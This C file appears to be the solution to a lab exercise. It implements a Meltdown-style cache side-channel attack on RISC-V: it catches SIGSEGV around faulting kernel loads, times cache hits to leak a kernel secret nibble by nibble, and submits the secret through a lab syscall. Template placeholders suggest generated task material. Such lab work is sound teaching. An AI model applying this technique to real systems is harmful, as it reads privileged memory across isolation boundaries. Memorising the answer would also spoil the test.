// SPDX-License-Identifier: MIT
#define _GNU_SOURCE
#include <signal.h>
#include <stdio.h>
#include <sys/syscall.h>
#include <unistd.h>
#include <ward/lab.h>

#include "facts.h"

/* task: attack */
#define PAGE 4096
#define LINES 16

static _Alignas(PAGE) volatile uint8_t filler[PAGE];

static void evict_everything(void)
{
	for (unsigned int at = 0; at < PAGE; at += LINE_BYTES)
		filler[at];
}

#include <labs/solving/timer.h>

static _Alignas(PAGE) lookup_row own[LOOKUP_ROWS];

static void resume_at_t6(int signal, siginfo_t *fault, void *context)
{
	unsigned long *saved = ((ucontext_t *)context)->uc_mcontext.__gregs;

	(void)signal, (void)fault;
	saved[0] = saved[31];
}

/* Each of these two touches one line of a row, and gives that row. */
const lookup_row *by_fault(uint32_t address, unsigned int shift, unsigned int row)
{
	__asm__ volatile("la t6, 1f; lbu t0, (%0); srl t0, t0, %1; andi t0, t0, 15\n"
			 "slli t0, t0, 5; add t0, t0, %2; lbu t0, (t0); 1:"
			 :
			 : "r"(address), "r"(shift), "r"(own[row])
			 : "t0", "t6", "memory");
	return &own[row];
}

const lookup_row *by_lookup(uint32_t address, unsigned int shift, unsigned int row)
{
	syscall(SYS_lab_lookup, address - (KERNEL(lookup_array) + LINE_BYTES), shift, row);
	return (const lookup_row *)LOOKUP_SHARED + row;
}

static uint32_t slowest_hit;

static unsigned int half_byte_at(uint32_t address, unsigned int shift)
{
	for (unsigned int row = 0; row < LOOKUP_ROWS; row++) {
		const lookup_row *touched;

		evict_everything();
		touched = by_EDITION_WINDOW(address, shift, row);
		for (unsigned int line = 0; line < LINES; line++) {
			if (cycles_for((*touched)[line]) <= slowest_hit)
				return line;
		}
	}
	return 0;
}

static void leak(void *bytes, uint32_t address, size_t size)
{
	for (size_t i = 0; i < size; i++)
		((uint8_t *)bytes)[i] =
			half_byte_at(address + i, 4) << 4 | half_byte_at(address + i, 0);
}

int main(void)
{
	uint32_t v = RUN_VALUE, address;
	volatile uint32_t proof = EDITION_PROOF;
	uint8_t secret[SECRET_BYTES];

	(void)proof;
	sigaction(SIGSEGV,
		  &(struct sigaction){ .sa_sigaction = resume_at_t6, .sa_flags = SA_SIGINFO },
		  NULL);
	evict_everything();
	cycles_for(own);
	cycles_for(own);
	slowest_hit = cycles_for(own) + 2;
	leak(&address, KERNEL(lab_briefing.secret), sizeof(address));
	leak(secret, address, sizeof(secret));
	return syscall(SYS_lab_answer, secret);
}
/* end of task */
